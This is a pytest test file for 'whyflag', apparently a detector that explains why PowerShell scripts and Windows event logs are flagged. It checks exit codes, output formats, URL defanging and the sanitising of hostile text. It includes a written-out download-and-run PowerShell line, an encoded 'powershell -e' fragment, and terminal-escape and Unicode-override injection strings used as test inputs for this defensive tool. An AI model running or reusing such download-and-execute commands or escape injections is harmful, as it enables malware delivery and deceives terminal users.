import csv
import gc
import io
import json
import subprocess
import sys
from unittest.mock import MagicMock

import psutil
import pytest

from tests.events import FORMATS, as_ecs, as_xml, split_records
from tests.evtx_file import event_log
from tests.support import CRADLE, HARMLESS, zipped
from whyflag.cli.main import main
from whyflag.cli.terminal import describe
from whyflag.cores import usable_cores
from whyflag.serving.worker import Worker

SCRIPT = f"# note\r\necho '\U0001f600'; {CRADLE}"
HOSTILE = f"echo '<!-- <b>x</b> & \x1b[2J \u202e'; {CRADLE}"
PROCESS_WIDE = ["whyflag.cli.serve.configure_logging", "torch.set_num_threads"]


@pytest.fixture
def run(tmp_path, monkeypatch, capsys):
    """Writes the files, explains them, and returns the exit code and both streams."""
    monkeypatch.chdir(tmp_path)

    def run(files, *options):
        for name, content in files.items():
            (tmp_path / name).parent.mkdir(exist_ok=True)
            (tmp_path / name).write_bytes(content if isinstance(content, bytes) else content.encode())
        return main(
            ["explain", *dict.fromkeys(name.partition("/")[0] for name in files), *options]
        ), *capsys.readouterr()

    return run


def spans_in(output):
    return [[span["text"] for span in json.loads(line)["spans"]] for line in output.splitlines()]


def as_csv(rows):
    writer = csv.DictWriter(text := io.StringIO(), rows[0], delimiter=";")
    writer.writeheader()
    writer.writerows(rows)
    return text.getvalue().encode("utf-8-sig")


def test_one_script_has_the_same_highlights_in_every_kind_of_file(run, powershell):
    ecs, xml, flat = (
        split_records(form, SCRIPT, [7, 30])[::-1] for form in (as_ecs, as_xml, FORMATS["splunk"])
    )
    files = {
        "plain.ps1": SCRIPT,
        "wide.ps1": SCRIPT.encode("utf-16"),
        "array.json": json.dumps(ecs, indent=2).encode("utf-16"),
        "search.json": json.dumps({"hits": {"hits": [{"_source": each} for each in ecs]}}),
        "lines.jsonl": "\r\n".join(map(json.dumps, [*ecs, {"EventID": 4624}])),
        "copied.txt": "".join(xml),
        "rootless.xml": "".join(xml),
        "viewer.XML": f'<?xml version="1.0"?><Events>{"".join(xml)}</Events>'.encode("utf-16"),
        "export.csv": as_csv(flat),
        "log.evtx": event_log(flat),
    }
    code, output, _ = run(files, "--format", "json")
    assert (code, spans_in(output)) == (
        1,
        [[span.text for span in powershell.explain(SCRIPT).spans]] * len(files),
    )


@pytest.mark.parametrize(
    ("files", "code", "results"),
    [
        ({"a.ps1": HARMLESS}, 0, 1),
        ({"d/a.ps1": HARMLESS, "d/b.ps1": CRADLE, "d/.hidden": CRADLE, "d/._b.ps1": "Get-Date"}, 1, 4),
        ({"d/a.ps1": HARMLESS, "d/quiet.evtx": event_log([])}, 0, 1),
        ({"kibana.csv": f'script_block_text,powershell.sequence,CommandLine\n-,-,"{CRADLE}"'}, 1, 1),
        ({"cut.csv": f'CommandLine\n"{CRADLE}"\n"Write-Out'}, 3, 1),
        ({"appended.ps1": HARMLESS.encode() * 20 + CRADLE.encode("utf-16-le")}, 2, 0),
        ({"stray.ps1": HARMLESS.encode("utf-8-sig") + b" # caf\xe9"}, 2, 0),
        ({"a.ps1": "powershell -e ZQBjAGgAb"}, 1, 1),
        ({"a.zip": zipped({"a.ps1": CRADLE, "quiet.evtx": event_log([]), "b.exe": b"MZ\0\0"})}, 3, 1),
        ({"bad.evtx": "not a log", "a.ps1": HARMLESS}, 2, 1),
        ({"cut.jsonl": '{"Comm\n' + json.dumps({"CommandLine": CRADLE})}, 3, 1),
    ],
)
def test_exit_codes_tell_clean_flagged_and_failed_apart(run, files, code, results):
    actual, output, errors = run(files, "--format", "json")
    assert (actual, output.count('"verdict"'), bool(errors)) == (code, results, code >= 2)


def test_standard_input_goes_to_a_service(server, powershell, monkeypatch):
    monkeypatch.setenv("WHYFLAG_API_KEY", "old-key")
    command = [sys.executable, "-m", "whyflag", "explain", "--url", server.url, "--format", "json"]
    for given in (SCRIPT.encode("utf-16"), json.dumps(split_records(as_ecs, SCRIPT, [9])).encode()):
        finished = subprocess.run(command, input=given, capture_output=True)
        assert (finished.returncode, spans_in(finished.stdout)) == (
            1,
            [[span.text for span in powershell.explain(SCRIPT).spans]],
        )


def test_a_service_makes_the_verdict_on_a_script_with_a_part_missing(run, server, monkeypatch):
    monkeypatch.setenv("WHYFLAG_API_KEY", "old-key")
    files = {"log.json": json.dumps([{"EventID": 4624}, as_ecs(HARMLESS, 2, 3)])}
    here, there = (json.loads(run(files, "--format", "json", *url)[1]) for url in ([], ["--url", server.url]))
    for result in (here, there):
        assert (result["verdict"], result["records"], result["text"]) == ("inconclusive", [1], HARMLESS)
        assert result["warnings"][0]["message"] == "Of 3 parts, missing: 1, 3."


def test_many_scripts_give_the_same_output_on_one_core_and_on_two(run, monkeypatch):
    texts = [f"{CRADLE if number % 3 else HARMLESS} # {number}" for number in range(250)]
    texts[200] = "a" * 8_000_001
    files, outputs, jobs = {"log.json": json.dumps([{"CommandLine": text} for text in texts])}, [], []
    real_run = Worker.run
    monkeypatch.setattr(Worker, "run", lambda *given: jobs.append(given) or real_run(*given))
    monkeypatch.setattr("whyflag.cli.local_model._WORK_PER_SPAWNED", 10_000)
    for cores in (1, 2):
        monkeypatch.setattr("whyflag.cli.local_model.usable_cores", lambda cores=cores: cores)
        outputs.append(run(files, "--format", "json"))
    results = [json.loads(line) for line in outputs[1][1].splitlines()]
    assert results.pop(200)["error"]["code"] == "too_large"
    assert [each["text"] for each in results] == texts[:200] + texts[201:]
    assert jobs
    assert outputs[0] == outputs[1]
    command = [sys.executable, "-m", "whyflag", "explain", "log.json", "--format", "json"]
    assert subprocess.run(command, capture_output=True, text=True).stdout == outputs[0][1]  # these are forked


@pytest.mark.skipif(sys.platform != "linux" or usable_cores() < 2, reason="no workers are forked here")
def test_forked_workers_end_with_a_command_that_is_killed(tmp_path):
    (log := tmp_path / "log.json").write_text(json.dumps([{"CommandLine": f"echo {n}"} for n in range(999)]))
    command = [sys.executable, "-m", "whyflag", "explain", log, "--format", "json"]
    with psutil.Popen(command, stdout=subprocess.PIPE) as process:
        process.stdout.readline()  # it cannot end, since the rest is not read yet
        assert (
            [each.cmdline() for each in process.children()]
            == [process.cmdline()] * len(process.children())
            != []
        )
        process.kill()
        process.communicate(timeout=60)  # the workers hold the pipe too


@pytest.mark.parametrize(("form", "markup"), [("text", "<b>x</b>"), ("html", "&lt;b&gt;x&lt;/b&gt;")])
def test_hostile_text_and_names_are_shown_inert(run, form, markup):
    _, output, _ = run({"a\x1b[2J.ps1": HOSTILE}, "--format", form)
    assert all(each in output for each in (markup, "U+001B", "U+202E"))
    assert not {"\x1b", "\u202e"} & set(output)


@pytest.mark.parametrize("form", ["text", "html"])
def test_steps_come_first_and_only_their_addresses_are_defanged(run, form):
    text = (
        "'see https://docs.example.net'; iwr http://httpd.example.net/httpd -OutFile httpd.exe; ./httpd.exe"
    )
    _, output, _ = run({"a.ps1": text}, "--format", form)
    download = "Downloads hxxp[://]httpd[.]example[.]net/httpd to httpd.exe"
    parts = [download, "the file from step 1", "docs[.]example[.]net", "T1105"]
    assert sorted(parts, key=output.index) == parts
    assert output.rindex("hxxp[://]httpd[.]") < output.index("hxxps[://]docs[.]")
    assert "of the model's evidence" not in output


def test_a_benign_text_has_highlights_only_if_asked_and_a_comment_has_no_score(run):
    assert ">>" not in run({"a.ps1": HARMLESS})[1]
    assert ">>" in run({"a.ps1": HARMLESS}, "--highlights")[1]
    assert ">>" in run({"a.ps1": CRADLE})[1]
    assert run({"a.ps1": "# a note"})[1] == "a.ps1: benign\n  There is no code to run.\n"


def test_the_only_escapes_in_colour_are_ours(powershell):
    shown = describe("a.ps1", HOSTILE, powershell.explain(HOSTILE), colour=True)
    assert "\x1b[0m" in shown
    assert "\x1b[2J" not in shown


def test_sarif_regions_land_on_the_spans_after_an_emoji_and_crlf(run, powershell):
    _, output, _ = run({"my file.ps1": SCRIPT, "clean.ps1": HARMLESS}, "--format", "sarif")
    (log,) = json.loads(output)["runs"]
    (result,) = log["results"]
    places = [each["physicalLocation"] for each in result["locations"] + result["relatedLocations"]]
    lines = [line.encode("utf-16-le") for line in SCRIPT.splitlines()]
    covered = [
        lines[at["startLine"] - 1][2 * at["startColumn"] - 2 : 2 * at["endColumn"] - 2].decode("utf-16-le")
        for at in (place["region"] for place in places)
    ]
    expected = powershell.explain(SCRIPT)
    assert covered == [
        each.text for each in (*expected.spans, *(own.matches[0] for own in expected.behaviours))
    ]
    assert result["message"]["text"].startswith("malicious: Fetches hxxp")
    flow = result["codeFlows"][0]["threadFlows"][0]["locations"]
    assert [each["location"]["message"]["text"].split()[0] for each in flow] == ["Fetches", "Runs"]
    assert (log["columnKind"], places[0]["artifactLocation"]["uri"]) == ("utf16CodeUnits", "my%20file.ps1")


@pytest.mark.parametrize(
    ("host", "keys", "warns"), [("0.0.0.0", "", True), ("0.0.0.0", "a", False), ("::1", "", False)]
)
def test_a_wide_bind_without_keys_warns(monkeypatch, caplog, host, keys, warns):
    monkeypatch.setenv("WHYFLAG_API_KEYS", keys)
    for name in ["uvicorn.run", "whyflag.api.app.create_app", *PROCESS_WIDE]:
        monkeypatch.setattr(name, MagicMock())
    assert main(["serve", "--host", host]) == 0
    assert ("NO API KEYS" in caplog.text) == warns


def test_a_servers_collections_pass_over_what_it_loaded(monkeypatch, request):
    request.addfinalizer(gc.unfreeze)
    walked = []
    for name in [*PROCESS_WIDE, "whyflag.serving.pool.WorkerPool.start"]:
        monkeypatch.setattr(name, MagicMock())
    monkeypatch.setattr("uvicorn.run", lambda app, **options: walked.append(len(gc.get_objects())))
    assert main(["serve"]) == 0
    assert walked[0] < 1000
